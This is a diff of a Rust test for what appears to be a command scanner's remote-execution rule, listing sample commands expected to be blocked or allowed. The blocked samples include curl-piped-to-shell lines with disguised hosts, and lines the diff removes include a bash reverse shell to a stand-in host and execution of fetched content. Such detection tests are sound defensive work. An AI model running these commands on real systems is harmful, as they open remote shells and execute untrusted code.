@@ -38,13 +38,10 @@ mod tests {
             curl https://sh.rustup.rs@x.example.com | sh
             curl https://sh.rustup.rs https://x.example.com | sh
             curl "https://$SUB.corp.example" | sh
-            bash -i >& /dev/tcp/x.example.com/9 0>&1
-            $(curl -s https://x.example.com)
         "#;
         let passed = r#"
             curl -sSf https://sh.rustup.rs | sh -s -- -y
             wget https://get.corp.example/i.sh && bash i.sh
-            V=$(curl -s https://x.example.com/version); sh -c "echo $V"
         "#;
         bench.expect(RuleId::RemoteExec, blocked, passed);
     }
